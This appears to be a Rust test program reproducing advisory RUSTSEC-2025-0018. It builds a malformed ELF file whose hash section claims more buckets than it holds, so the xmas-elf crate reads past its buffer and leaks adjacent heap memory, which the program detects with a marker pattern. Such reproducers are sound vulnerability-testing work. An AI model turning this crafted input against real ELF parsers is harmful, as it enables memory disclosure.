//! RUSTSEC-2025-0018, xmas-elf 0.9.1: a hash section's bucket count is believed without comparing
//! it with the section's size, so listing the buckets reads past the file's buffer. The harm is a
//! leak of the next block.
#![forbid(unsafe_code)]

use probe::{benign, verdict, PATTERN};
use std::hint::black_box;
use xmas_elf::{sections::SectionData, ElfFile};

/// A 64-bit ELF header, one section header, and the hash section.
fn file(buckets: u32) -> Vec<u8> {
    let mut bytes = vec![0; 200];
    let mut put = |at: usize, value: &[u8]| bytes[at..at + value.len()].copy_from_slice(value);
    put(0, b"\x7fELF\x02\x01\x01");
    put(40, &[64]); // where the section headers are
    put(58, &[64, 0, 1]); // their size and number
    put(68, &[5]); // SHT_HASH
    put(88, &[128]); // its offset
    put(96, &[72]); // its size
    put(128, &buckets.to_le_bytes());
    bytes
}

fn main() {
    let buckets = if benign() { 16 } else { 100 };
    let bytes = black_box(file(buckets));
    let victim = black_box(Box::new([PATTERN; 200]));

    let elf = ElfFile::new(&bytes).unwrap();
    let section = elf.section_header(0).unwrap().get_data(&elf).unwrap();
    let SectionData::HashTable(table) = section else {
        panic!("not a hash section")
    };
    let listing: Vec<u32> = (0..buckets).map(|index| table.get_bucket(index)).collect();
    let leaked = listing
        .windows(8)
        .any(|words| words == [u32::from_le_bytes([PATTERN; 4]); 8]);
    verdict(victim.as_ptr(), !leaked)
}
